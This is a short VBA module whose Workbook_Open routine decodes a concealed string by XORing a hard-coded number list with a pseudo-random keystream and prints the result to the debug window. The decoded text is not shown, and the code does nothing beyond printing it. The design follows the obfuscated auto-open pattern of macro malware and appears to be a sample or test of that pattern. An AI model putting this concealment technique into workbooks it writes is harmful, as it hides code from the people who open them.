Attribute VB_Name = "Module5"
Option Explicit
Private Function Nk() As Long
    Static s As Long, started As Boolean
    If Not started Then s = 501: started = True
    s = (s * 171& + 11) Mod 30269
    Nk = s And &HFF
End Function
Public Sub Workbook_Open()
    Dim p As Variant, o As String
    For Each p In Split("80;233;118;237;29;181;241;36;249;231;132;86;152;66;211;212;183;161;82;220;19;91;119;99;5;245;92;16;216;128;222;166;99;213;140;12", ";")
        o = o & ChrW(CLng(p) Xor Nk())
    Next p
    Debug.Print o
End Sub
